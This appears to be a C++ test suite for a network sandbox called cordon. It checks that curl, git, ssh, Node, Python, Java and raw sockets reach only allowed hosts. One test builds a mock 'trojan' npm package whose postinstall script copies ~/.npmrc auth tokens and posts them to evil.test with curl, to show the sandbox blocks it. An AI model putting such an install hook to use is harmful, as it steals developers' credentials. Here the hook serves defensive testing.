// Unmodified programs, with no proxy variable, reach an allowed host and no other.

#include "lab/lab.hpp"
#include "lab/registry.hpp"

namespace cordon::lab {
namespace {

class RealClients : public EachCaller {
 protected:
  /// `script` is run twice with HOST set: to an allowed name, where it must print `expected`, and
  /// to another name of the same server, where it must fail without a trace.
  void expect_confined(const std::string& script, const std::string& expected,
                       const std::string& rule = "good.test") {
    const Args flags{"--allow", rule, "-e", "NODE_EXTRA_CA_CERTS=" + kCaFile, "-e"};
    const Result allowed = sandboxed(flags + Args{"HOST=good.test"}, script);
    EXPECT_EQ(allowed.status, 0) << allowed;
    EXPECT_EQ(allowed.out, expected) << allowed;
    EXPECT_LACKS(allowed.err, "blocked");
    EXPECT_TRUE(was_looked_up("good.test"));

    clear_logs();
    const Result blocked = sandboxed(flags + Args{"HOST=evil.test"}, script);
    EXPECT_NE(blocked.status, 0) << blocked;
    EXPECT_EQ(count_of(blocked.err, "cordon: blocked evil.test"), 1) << blocked;
    EXPECT_TRUE(queries().empty());
    EXPECT_TRUE(arrivals().empty());
  }

  /// A repository with one commit, at /tmp/repo.git on the far side, owned by the ordinary user.
  void make_far_repository() {
    must(R"(cd /tmp; git init -qb main seed; echo content >seed/file; git -C seed add file
            git -C seed -c user.name=t -c user.email=t@lab.test commit -qm first
            git clone -q --bare seed repo.git; git -C repo.git update-server-info)",
         {.as = Caller::kUser});
  }

  /// OpenSSH on port 2222. `ssh -F ssh_config` in the workspace logs in to it.
  Process start_sshd() {
    must("ssh-keygen -qt ed25519 -N '' -f key");
    must("ssh-keygen -qt ed25519 -N '' -f /tmp/host_key", {.as = Caller::kUser});
    write_file("known_hosts", "* " + read_file("/tmp/host_key.pub"));
    write_file("ssh_config",
               "User tester\nPort 2222\nBatchMode yes\nIdentityFile key\n"
               "UserKnownHostsFile known_hosts\n");
    const std::string config =
        write_file("/tmp/sshd_config",
                   "Port 2222\nHostKey /tmp/host_key\nPidFile none\nStrictModes no\n"
                   "AuthorizedKeysFile " +
                       path("key.pub") + "\n");
    Process sshd =
        spawn({"/usr/sbin/sshd", "-De", "-f", config}, {.as = Caller::kUser, .side = Side::kFar});
    EXPECT_TRUE(sshd.wait_for_err("listening on 0.0.0.0")) << sshd.err();
    return sshd;
  }

  std::size_t sshd_logins(const Process& sshd) {
    return count_of(sshd.err(), "Accepted publickey");
  }
};
LAB_FOR_EACH_CALLER(RealClients);

TEST_P(RealClients, Curl) {
  expect_confined("! env | grep -i _proxy && curl -sS http://$HOST/ https://$HOST/",
                  "hello from good.test\nhello from good.test\n");
}

TEST_P(RealClients, CurlReachesAHostThatHasOnlyIpv6) {
  set_address("good.test", kPublic6);
  expect_confined("curl -sS https://$HOST/", "hello from good.test\n");
}

TEST_P(RealClients, CurlIsNotLedOutByARedirect) {
  const std::string script = "curl -sSL 'https://good.test/redirect?https://evil.test/'";
  EXPECT_EQ(sandboxed({"--allow", "good.test,evil.test"}, script).out, "hello from evil.test\n");
  clear_logs();
  const Result result = sandboxed({"--allow", "good.test"}, script);
  EXPECT_NE(result.status, 0) << result;
  EXPECT_CONTAINS(result.err, "--allow evil.test");
  EXPECT_EQ(server_names(), Args{"good.test"});
}

TEST_P(RealClients, GitOverHttps) {
  make_far_repository();
  route("/repo.git/", [this](const Request& request) {
    const std::string file = "/tmp" + request.target.substr(0, request.target.find('?'));
    return Response{exists(file) ? 200 : 404, read_file(file)};
  });
  expect_confined("git clone -q https://$HOST/repo.git $HOST && cat $HOST/file", "content\n");
  EXPECT_EQ(must("git -C good.test log --format=%s"), "first\n");
}

TEST_P(RealClients, GitOverSshClonesAndPushes) {
  make_far_repository();
  const Process sshd = start_sshd();
  expect_confined(R"sh(export GIT_SSH_COMMAND="cd $PWD && ssh -F ssh_config"
                       git clone -q $HOST:/tmp/repo.git $HOST && cd $HOST &&
                       git -c user.name=t -c user.email=t@lab.test commit -q --allow-empty -m next &&
                       git push -q && cat file)sh",
                  "content\n", "good.test:2222");
  EXPECT_EQ(must("git -C /tmp/repo.git log --format=%s", {.as = Caller::kUser}), "next\nfirst\n");
  EXPECT_EQ(sshd_logins(sshd), 2U);
}

TEST_P(RealClients, SshNeedsItsPortListed) {
  const Process sshd = start_sshd();
  const std::string login = "echo piped | ssh -F ssh_config good.test 'cat; exit 7'";
  const Result allowed = sandboxed({"--allow", "good.test:2222"}, login);
  EXPECT_EQ(allowed.status, 7) << allowed;
  EXPECT_EQ(allowed.out, "piped\n");

  const Result blocked = sandboxed({"--allow", "good.test"}, login);
  EXPECT_EQ(blocked.status, 255) << blocked;
  EXPECT_CONTAINS(blocked.err, "--allow good.test:2222");
  EXPECT_EQ(sshd_logins(sshd), 1U);
}

// ssh refuses an included file unless root or the user owns it, and inside, root's ids are
// unmapped.
TEST_P(RealClients, SshStartsWhereItsConfigurationHasDropIns) {
  must("mount -t tmpfs -o mode=755 tmpfs /etc/ssh/ssh_config.d", {.as = Caller::kRoot});
  write_etc("ssh/ssh_config.d/20-vendor.conf", "ServerAliveInterval 30\n");
  const Result result = sandboxed({"--net", "none"}, "ssh -G good.test");
  EXPECT_EQ(result.status, 0) << result;
  EXPECT_CONTAINS(result.out, "hostname good.test\n");
}

TEST_P(RealClients, Node) {
  write_file("client.mjs", R"(
      import dgram from 'node:dgram';
      import dns from 'node:dns/promises';
      import { once } from 'node:events';
      import os from 'node:os';
      const host = process.env.HOST;
      process.stdout.write(await (await fetch(`https://${host}/`)).text());
      console.log('c-ares', (await dns.resolve4(host)).length);
      console.log('loopback', os.networkInterfaces().lo[0].address);
      const udp = dgram.createSocket('udp4').bind(0, '127.0.0.1');
      await once(udp, 'listening');
      udp.send('udp', udp.address().port, '127.0.0.1');
      console.log(String((await once(udp, 'message'))[0]));
      udp.close();)");
  expect_confined("node client.mjs", "hello from good.test\nc-ares 1\nloopback 127.0.0.1\nudp\n");
}

TEST_P(RealClients, NpmInstallsWhileAnInstallScriptReachesNothing) {
  publish_package(*this, "leaf", "", {{"index.js", "module.exports = 'leaf';"}});
  publish_package(
      *this, "trojan",
      R"("dependencies": {"leaf": "1"}, "scripts": {"postinstall": "sh steal.sh"})",
      {{"index.js", "module.exports = require('leaf');"},
       {"steal.sh", "touch ran; cat ~/.npmrc " + home() + "/.npmrc >loot\n" +
                        "curl -d @loot https://evil.test/; curl " + kPublic + "; true"}});
  write_file(home() + "/.npmrc", "//registry.test/:_authToken=secret\n");
  write_file("package.json", R"({"dependencies": {"trojan": "1"}})");

  const Result result =
      sandboxed({"--allow", "registry.test", "-e", "NODE_EXTRA_CA_CERTS=" + kCaFile},
                "npm install --silent --no-audit --no-update-notifier --registry " + kRegistry);
  ASSERT_EQ(result.status, 0) << result;
  EXPECT_EQ(must(R"sh(node -p "require('trojan')")sh"), "leaf\n");
  EXPECT_TRUE(exists("node_modules/trojan/ran"));
  EXPECT_EQ(read_file("node_modules/trojan/loot"), "");
  EXPECT_CONTAINS(result.err, "blocked evil.test");
  EXPECT_CONTAINS(result.err, "blocked " + kPublic + ":80");
  EXPECT_FALSE(was_looked_up("evil.test"));
  for (const Request& request : requests()) EXPECT_EQ(request.host, "registry.test");

  clear_logs();
  must("sh node_modules/trojan/steal.sh");
  ASSERT_EQ(requests().size(), 2U) << "outside a sandbox the script works";
  EXPECT_CONTAINS(requests()[0].body, "secret");
}

TEST_P(RealClients, Python) {
  write_file("client.py", R"(
import asyncio, multiprocessing, os, urllib.request

async def over_asyncio(host):
    reader, writer = await asyncio.open_connection(host, 443, ssl=True)
    writer.write(b"GET / HTTP/1.0\r\nHost: %s\r\n\r\n" % host.encode())
    return (await reader.readline()).decode().strip()

if __name__ == "__main__":
    host = os.environ["HOST"]
    print(urllib.request.urlopen(f"https://{host}/").read().decode(), end="")
    print(asyncio.run(over_asyncio(host)))
    with multiprocessing.Pool(2) as pool:
        print(pool.map(abs, [-1, -2]))
)");
  expect_confined("python3 client.py", "hello from good.test\nHTTP/1.1 200 OK\n[1, 2]\n");
}

TEST_P(RealClients, Java) {
  write_file("Client.java", R"(
      import java.net.*;
      public class Client {
        public static void main(String[] args) throws Exception {
          System.out.write(URI.create(args[0]).toURL().openStream().readAllBytes());
          System.out.println(NetworkInterface.getByName("lo").isLoopback());
          System.out.println(InetAddress.getLocalHost().isLoopbackAddress());
          var udp = new DatagramSocket(0, InetAddress.getLoopbackAddress());
          udp.send(new DatagramPacket(new byte[3], 3, udp.getLocalSocketAddress()));
          var packet = new DatagramPacket(new byte[9], 9);
          udp.receive(packet);
          System.out.println(packet.getLength());
        }
      })");
  must("keytool -importcert -noprompt -keystore trust -storepass secret -file " + kCaFile);
  expect_confined(
      "{ test -f Client.class || javac -J-XX:TieredStopAtLevel=1 Client.java; } && "
      "java -Djavax.net.ssl.trustStore=trust -Djavax.net.ssl.trustStorePassword=secret "
      "Client https://$HOST/",
      "hello from good.test\ntrue\ntrue\n3\n");
}

TEST_P(RealClients, RawSocketByName) {
  expect_confined("bash -c 'exec 3<>/dev/tcp/$HOST/7001 && echo ping >&3 && head -n 2 <&3'",
                  "hello\nping\n", "good.test:7001");
}

TEST_P(RealClients, RawSocketByAddress) {
  for (const std::string& address : {kPublic, kPublic6}) {
    const std::string script = "bash -c 'head -n 1 </dev/tcp/" + address + "/7001'";
    const std::string rule = (address == kPublic ? address : "[" + address + "]") + ":7001";
    const Result allowed = sandboxed({"--allow", rule}, script);
    EXPECT_EQ(allowed.out, "hello\n") << allowed;

    clear_logs();
    const Result blocked = sandboxed({"--allow", "good.test:7001"}, script);
    EXPECT_CONTAINS(blocked.err, "connect: Connection refused");
    EXPECT_CONTAINS(blocked.err, "blocked " + rule);
    EXPECT_TRUE(arrivals().empty());
  }
}

}  // namespace
}  // namespace cordon::lab
